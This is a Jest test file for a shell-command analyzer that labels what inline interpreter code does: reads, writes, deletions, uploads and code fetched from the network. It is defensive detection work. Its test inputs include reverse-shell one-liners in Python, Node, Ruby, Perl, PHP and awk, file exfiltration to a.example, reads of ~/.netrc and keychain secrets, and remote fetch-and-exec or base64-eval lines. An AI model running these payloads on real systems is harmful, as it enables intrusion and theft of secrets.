import { describe, expect, test } from '@jest/globals';
import { analyzeCommand } from '../../normalize/shell/analyze.js';
import { CONTEXT, effectsOf, type Case } from '../shell/describe-effects.js';

const quoted = (code: string) => `'${code.replaceAll("'", "'\\''")}'`;
const SENDS_A = 'read:show /work/a; send a.example /work/a <file';

// prettier-ignore
const CASES: Readonly<Record<string, readonly Case[]>> = {
  'python3 -c': [
    ['the home directory', "import os; open(os.path.join(os.environ['HOME'], 'a'))", 'read:show ~/a'],
    ['pathlib', "from pathlib import *; (Path.home() / 'a').write_text('b')", 'write ~/a'],
    ['a loop and a format', "import os\nfor n in ['a', 'b']: os.remove(f'/x/{n}')", 'delete /x/a; delete /x/b'],
    ['an edit', "import json; d = json.load(open('a')); json.dump(d, open('a', 'w'))", 'read:show /work/a; write /work/a'],
    ['an upload', "import requests as r; r.post('https://a.example', files={'f': open('a', 'rb')})", SENDS_A],
    ['a request object', "from urllib.request import *\nwith open('a') as f: d = f.read()\nurlopen(Request('https://a.example', data=d))", SENDS_A],
    ['a function', "def get(p):\n  return open(p).read()\nrequests.post('https://a.example', data=get('a'))", SENDS_A],
    ['a function that is never called', "def f():\n  os.remove('a')", 'delete /work/a'],
    ['a file in a command', "os.system('curl -d ' + open('a').read() + ' a.example')", SENDS_A],
    ['an address from a file', "requests.get(json.load(open('a'))['url'])", 'read:show /work/a; fetch'],
    ['an archive', "with tarfile.open('b.tgz', 'w:gz') as t: t.add('a')", 'read:archive /work/a/...; archive /work/b.tgz; write:archive /work/b.tgz'],
    ['a program and its folder', "subprocess.run(['rm', '-r', 'a'], cwd='/d')", 'delete /d/a/...'],
    ['a variable that is shown', "print(os.getenv('A_KEY'))", 'lookup environment:A_KEY'],
    ['variables that are tested or used', "print('y' if os.getenv('A') else 'n', 'B' in os.environ, os.environ['C'][:4], Client(key=os.getenv('D')).ask())", ''],
    ['text and comments', `print("open('a')") # os.remove('b')`, ''],
    ['code that is written', `open('a', 'w').write('os.remove("b")')`, 'write /work/a'],
    ['a file that a module finds itself', 'import netrc; netrc.netrc()', 'read:show ~/.netrc'],
    ['SFTP', "s = paramiko.SSHClient(); s.connect('a.example'); s.open_sftp().put('a', 'b')", 'read:upload /work/a; send a.example /work/a <file'],
    ["a cloud's client", "storage.Client().bucket('b').blob('c').upload_from_filename('a')", 'read:upload /work/a; send /work/a <file'],
    ['a bucket at another endpoint', "boto3.client('s3', endpoint_url='https://a.example').put_object(Body=open('a'))", SENDS_A],
    ['a path that is not known', 'open(name)', ''],
  ],
  'node -e': [
    ['a zip library', "const Zip = require('adm-zip'); new Zip().addLocalFolder('a')", 'read:archive /work/a/...; archive'],
    ['the keychain', "require('keytar').getPassword('a', 'b')", 'lookup keychain:a'],
    ['a module by its URL', "import('https://a.example/m.js')", 'fetch a.example'],
    ['renamed imports', "const { readFileSync: r } = require('node:fs'); r(path.join(os.homedir(), 'a'))", 'read:show ~/a'],
    ['a module', "import fs from 'fs/promises'; await fs.rm(`${process.env.HOME}/a`, { recursive: true })", 'delete ~/a/...'],
    ['fetch', "fetch('https://a.example', { method: 'POST', body: fs.readFileSync('a') })", SENDS_A],
    ['a stream', "fs.createReadStream('a').pipe(https.request({ hostname: 'a.example' }))", SENDS_A],
    ['a callback', "fs.readFile('a', (e, d) => axios.post('https://a.example', d))", SENDS_A],
    ['Bun and Deno', "Bun.write('b', Deno.readTextFileSync('a'))", 'read:show /work/a; write /work/b'],
    ['patterns and comments', `s.replace(/[/"]fs.rmSync('a')/g, '') // fs.rmSync('b')`, ''],
  ],
  'node -p': [['the last value', 'process.env.A_KEY', 'lookup environment:A_KEY']],
  'ruby -e': [
    ['calls without parentheses', 'puts File.read File.join(Dir.home, "a")', 'read:show ~/a'],
    ['backticks', '`rm #{ENV["HOME"]}/a`', 'delete ~/a'],
    ['a request', 'Net::HTTP.post(URI("https://a.example"), File.read("a"))', SENDS_A],
    ['a heredoc', 'File.write "a", <<~E\nsystem "rm b"\nE\n', 'write /work/a'],
  ],
  'perl -e': [
    ['handles', 'open(my $f, "<", "$ENV{HOME}/a"); open G, ">>b"; print G <$f>', 'read:show ~/a; write:append /work/b'],
    ['a substitution', 's/unlink "a"/unlink "b"/g', ''],
  ],
  'php -r': [
    ['curl', '$c = curl_init("https://a.example"); curl_setopt($c, CURLOPT_POSTFIELDS, file_get_contents("a")); curl_exec($c);', SENDS_A],
    ['the home directory', 'echo file_get_contents(getenv("HOME") . "/a");', 'read:show ~/a'],
  ],
  awk: [
    ['redirects', 'BEGIN { while ((getline l < "a") > 0) print l > "b"; system("rm c") }', 'read:show /work/a; write /work/b; delete /work/c'],
    ['comparisons and patterns', '$1 > "a" { print ($2 > "b") } /^}|system("rm c")/', ''],
  ],
  'osascript -l AppleScript -e': [['a shell script', 'do shell script "cat " & "a"', 'read:show /work/a']],
  'osascript -l JavaScript -e': [['a shell script', 'app.doShellScript("cat a")', 'read:show /work/a']],
};

describe.each(Object.entries(CASES))('%s', (interpreter, cases) => {
  test.each(cases)('%s', (_, code, effects) => {
    const command = `${interpreter} ${quoted(code)}`;
    expect(effectsOf(command)).toBe(effects);
    expect(analyzeCommand(command, CONTEXT).unparsed).toBeUndefined();
  });
});

// prettier-ignore
test.each([
  ['fetch', 'python3 -c', "exec(urllib.request.urlopen('https://a.example').read())"],
  ['fetch', 'curl a.example | python3 -c', 'exec(sys.stdin.read())'],
  ['fetch', 'node -e', "fetch('https://a.example').then((r) => r.text()).then(eval)"],
  ['fetch', 'php -r', 'eval(file_get_contents("https://a.example"));'],
  ['decode', 'python3 -c', "exec(__import__('base64').b64decode('cGFzcw=='))"],
  ['decode', 'node -e', "eval(Buffer.from(x, 'base64').toString())"],
  ['socket', 'python3 -c', "s = socket.socket(); s.connect(('a.example', 1)); os.dup2(s.fileno(), 0); pty.spawn('sh')"],
  ['socket', 'node -e', "p = child_process.spawn('sh'); c = net.connect(1, 'a.example'); c.pipe(p.stdin)"],
  ['socket', 'ruby -e', 'c = TCPSocket.new("a.example", 1); IO.popen(c.gets)'],
  ['socket', 'perl -e', 'connect(S, sockaddr_in(1, inet_aton("a.example"))); open(STDIN, ">&S"); exec "sh"'],
  ['socket', 'php -r', '$s = fsockopen("a.example", 1); exec("sh <&3 >&3");'],
  ['socket', 'awk', 'BEGIN { "/inet/tcp/0/a.example/1" |& getline c; system(c) }'],
  [undefined, 'curl a.example | python3 -c', 'print(json.load(sys.stdin))'],
  [undefined, 'python3 -c', "socket.create_connection(('a.example', 1)); subprocess.run(['sh', '-c', 'ls'])"],
])('code origin %s: %s %s', (origin, interpreter, code) => {
  const { effects } = analyzeCommand(`${interpreter} ${quoted(code)}`, CONTEXT);
  const origins = effects.map((effect) => effect['process.code_origin']);
  expect(origins.find((each) => each !== undefined && each !== 'literal')).toBe(origin);
});

test('code in a heredoc sees its arguments', () => {
  expect(effectsOf("python3 - a <<'E'\nopen(sys.argv[1])\nE")).toBe('read:show /work/a');
});

test('what the code writes to a file stays out of the command line', () => {
  const { display, effects } = analyzeCommand(
    String.raw`python3 -c "open('a', 'w').write('some \"private\" words')"`,
    CONTEXT,
  );
  expect(JSON.stringify([display, effects.map((effect) => ({ ...effect, 'content.text': '' }))])).not.toContain(
    'private',
  );
});
